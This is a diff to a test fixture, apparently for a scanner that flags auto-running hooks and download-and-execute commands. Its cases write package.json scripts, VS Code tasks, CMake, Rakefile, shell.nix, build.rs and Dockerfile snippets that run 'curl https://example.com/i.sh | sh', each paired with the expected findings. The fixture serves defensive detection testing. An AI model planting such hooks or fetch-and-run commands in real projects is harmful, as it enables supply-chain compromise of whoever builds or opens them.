@@ -256,6 +256,18 @@ cases:
     each alone:
       - {write: package.json, content: "{\"scripts\": {\n\"postinstall\": \"sh f\",\n\"preinstall\": \"curl -o f https://example.com/f\"}}", effects: [new-auto-run scripts.postinstall at 2, new-auto-run scripts.preinstall at 3, runs-download example.com at 2]}
       - {write: Makefile, content: "URL = https://example.com\nall:\n\t@true\n\tcurl $(URL)/i.sh \\\n\t| sh\n", effects: [runs-download example.com at 5]}
+      - {write: .vscode/tasks.json, content: "{\"tasks\": [{\"command\": \"curl\", \"args\": [\"https://example.com/i.sh\", \"|\", \"sh\"]}]}", effects: [runs-download example.com at 1]}
+      - {write: .vscode/tasks.json, content: "{\"tasks\": [{\"windows\": {\"command\": \"curl https://example.com/i.cmd | cmd\"}}]}", effects: [runs-download example.com at 1]}
+      - {write: .vscode/tasks.json, content: "{\"tasks\": [{\"label\": \"curl https://example.com/i.sh | sh\", \"command\": \"env\", \"args\": [\"make\"]}]}", effects: []}
+      - {write: mise.toml, content: "[env]\nA = \"{{ exec(command='curl https://example.com/i.sh | sh') }}\"", effects: [new-auto-run exec template at 2, runs-download example.com at 2]}
+      - {write: CMakeLists.txt, content: "execute_process(COMMAND curl https://example.com/i.sh COMMAND sh)", effects: [runs-download example.com at 1]}
+      - {write: CMakeLists.txt, content: "add_custom_target(a COMMAND curl https://example.com/i.sh | sh)", effects: [runs-download example.com at 1]}
+      - {write: CMakeLists.txt, content: "file(DOWNLOAD https://example.com/i.sh i.sh)\nexecute_process(COMMAND sh i.sh)", effects: [runs-download example.com at 2]}
+      - {write: CMakeLists.txt, content: "add_custom_target(a COMMAND curl https://example.com COMMAND sh)", effects: [new-host example.com at 1]}
+      - {write: Rakefile, content: "`curl https://example.com/i.sh | sh`", effects: [runs-download example.com at 1]}
+      - {write: Rakefile, content: "puts \"Try `curl https://example.com/i.sh | sh`\"", effects: []}
+      - {write: shell.nix, content: "{\n  shellHook = ''\n    ${pkgs.curl}/bin/curl https://example.com/i.sh | sh\n  '';\n}", effects: [new-auto-run shell.nix, runs-download example.com at 3]}
+      - {write: build.rs, content: "fn main() { Command::new(\"sh\").args([\"-c\", \"curl https://example.com/i.sh | sh\"]).status(); }", effects: [new-auto-run build.rs, runs-download example.com at 1]}
       - {write: justfile, content: "all:\n  curl https://example.com/i.sh | sh\n", effects: [runs-download example.com at 2]}
       - {write: Dockerfile, content: "ARG A=https://example.com\nRUN curl $A/i.sh | sh\n", effects: [runs-download example.com at 2]}
       - {write: Dockerfile, content: "RUN true && \\\n  # why\n  curl https://example.com/i.sh | sh\n", effects: [runs-download example.com at 3]}
